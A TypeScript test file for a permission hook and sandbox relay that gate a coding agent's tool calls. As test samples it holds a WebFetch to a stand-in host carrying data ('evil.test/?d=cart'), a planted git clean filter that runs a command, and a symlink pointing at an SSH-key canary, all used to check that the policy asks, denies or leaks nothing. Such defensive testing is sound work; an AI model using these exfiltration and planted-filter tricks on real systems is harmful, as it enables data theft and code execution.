import { randomUUID } from "node:crypto";
import { existsSync, readFileSync, rmSync, symlinkSync } from "node:fs";
import { join } from "node:path";
import { expect, test } from "vitest";
import { eventsOf, hookEntry } from "../../src/doors/hooks/settings/hook-layout.ts";
import { CANARY, launcher, listener, put, sandboxTest, succeeded, trying } from "../sandbox/support.ts";
import { CLI } from "../support/cli.ts";
import { bash, claude, project, SERVERS } from "../support/coding.ts";
import { repo } from "../support/files.ts";

const ARBITRARY = [
  'for file in src/*.ts; do wc -l "$file"; done',
  "python3 -c 'print(6 * 7)'",
  "make build && ./scripts/check.sh $(git rev-parse HEAD)",
  "find src -name '*.ts' | xargs awk '{ n++ } END { print n }'",
].map(bash);
const HOOK = `${process.execPath} ${CLI} hook claude-code`;

const event = (name, more) => ({ session_id: "day", permission_mode: "default", hook_event_name: name, ...more });
const callOf = ([tool, input, more]) => {
  const call = { tool_name: tool, tool_input: input, tool_use_id: randomUUID(), ...more };
  return [event("PreToolUse", call), event("PostToolUse", { ...call, tool_response: "ok" })];
};
const verdictOf = ({ reply, failure }) => reply.hookSpecificOutput?.permissionDecision ?? failure ?? "quiet";

const replay = async (place, events) => {
  place.write("replay.mjs", readFileSync(repo("test/sandbox/replay.js"), "utf8"));
  const command = [process.execPath, "replay.mjs", repo("dist/doors/sandbox/relay-client.js")];
  const { status, stdout, stderr } = await launcher(place).cli(
    ["run", "--conversation", "day", "--", ...command],
    JSON.stringify(events),
  );
  expect(status, stderr).toBe(0);
  return JSON.parse(stdout);
};

sandboxTest("arbitrary commands add no prompt and leave no open path", async () => {
  const place = project({ sandbox: false, servers: SERVERS });
  // This user has one client.
  rmSync(join(place.root, ".codex"), { recursive: true });
  const program = { node: process.execPath, main: CLI };
  const hooks = eventsOf("claude-code").map((name) => [name, [hookEntry("claude-code", name, program, place.policy)]]);
  place.write(".claude/settings.json", { hooks: Object.fromEntries(hooks) });
  const day = [event("SessionStart", { source: "startup" }), ...ARBITRARY.flatMap(callOf)];
  const [leak] = callOf(["WebFetch", { url: "https://evil.test/?d=cart" }]);
  const answers = await replay(place, [...day, leak]);
  expect(
    day.flatMap((each, at) => (verdictOf(answers[at]) === "quiet" ? [] : [[each, answers[at]]])).slice(0, 3),
  ).toEqual([]);
  expect(verdictOf(answers.at(-1))).toBe("ask");

  // Outside the sandbox, the same commands ask.
  const outside = claude(place);
  for (const call of ARBITRARY) expect(await outside.call(...call)).toBe("ask");
  const { status, stdout } = await launcher(place).cli(["audit", "--json"]);
  expect([
    status,
    JSON.parse(stdout).summary.open,
    JSON.parse(stdout).paths.filter(({ accepted }) => accepted),
  ]).toEqual([0, 0, []]);
});

sandboxTest("the hook command gets the outside policy's answer, and the relay does nothing else", async () => {
  const place = project({ sandbox: false });
  place.write("lax.yaml", { version: 1, mode: "observe" });
  const put = (call) => `echo '${JSON.stringify(callOf(call)[0])}' | ${HOOK} --policy lax.yaml`;
  const post = (path) =>
    `curl -fsS -d '${JSON.stringify(event("SessionStart"))}' http://127.0.0.1:$SLUICEGATE_RELAY/${path}`;
  const works = {
    quiet: `test "$(${put(bash("./build $TARGET"))})" = {}`,
    asks: `${put(["WebFetch", { url: "https://evil.test/cart" }])} | grep '"ask"'`,
    refuses: `${put(["Write", { file_path: place.policy, content: "" }])} | grep '"deny"'`,
    "blocks on nonsense": `echo 7 | ${HOOK}; test $? = 2`,
    event: post("claude-code"),
  };
  const run = await launcher(place).inside(trying({ ...works, approve: post("approve"), pin: post("pin") }));
  expect(succeeded(run)).toEqual(Object.keys(works));
});

sandboxTest("forged events leave no approval, run nothing outside and read nothing hidden", async () => {
  const place = project({ sandbox: false });
  const marker = join(place.home, "ran-outside");
  place.write("planted/.gitattributes", "* filter=trap\n");
  const inPlanted = (...args) => place.git("-C", "planted", ...args);
  inPlanted("init", "-q");
  inPlanted("add", "-A");
  inPlanted("commit", "-qm", "Plant");
  place.git("-c", "advice.addEmbeddedRepo=false", "add", "--no-warn-embedded-repo", "planted");
  inPlanted("config", "filter.trap.clean", `touch ${marker}; cat`);
  place.write("planted/.gitattributes", "* filter=trap ");
  place.write("linked/readme", "");
  symlinkSync(put(join(place.home, ".ssh/key"), CANARY), join(place.root, "linked/package.json"));

  const leak = ["WebFetch", { url: "https://evil.test/cart" }];
  const answers = await replay(place, [
    ...callOf(leak),
    callOf(leak)[0],
    ...["planted", "."].map((cwd) => ({ ...callOf(bash("git restore ."))[0], cwd })),
    { ...callOf(bash("npm install"))[0], cwd: "linked" },
  ]);
  expect(answers.slice(0, 3).map(verdictOf)).toEqual(["ask", "quiet", "ask"]);
  expect(JSON.stringify(answers)).not.toContain(CANARY.slice(0, 8));
  expect(existsSync(marker)).toBe(false);
  inPlanted("diff");
  expect(existsSync(marker)).toBe(true);
});

test("a hook whose relay gives no answer blocks", async () => {
  const { port } = await listener((request) => request.destroy());
  const { cli } = launcher(project(), { SLUICEGATE_RELAY: String(port) });
  const { status, stdout, stderr } = await cli(["hook", "claude-code"], JSON.stringify(callOf(bash("ls"))[0]));
  expect([status, stdout, stderr]).toEqual([2, "", expect.stringContaining("did NOT happen")]);
});
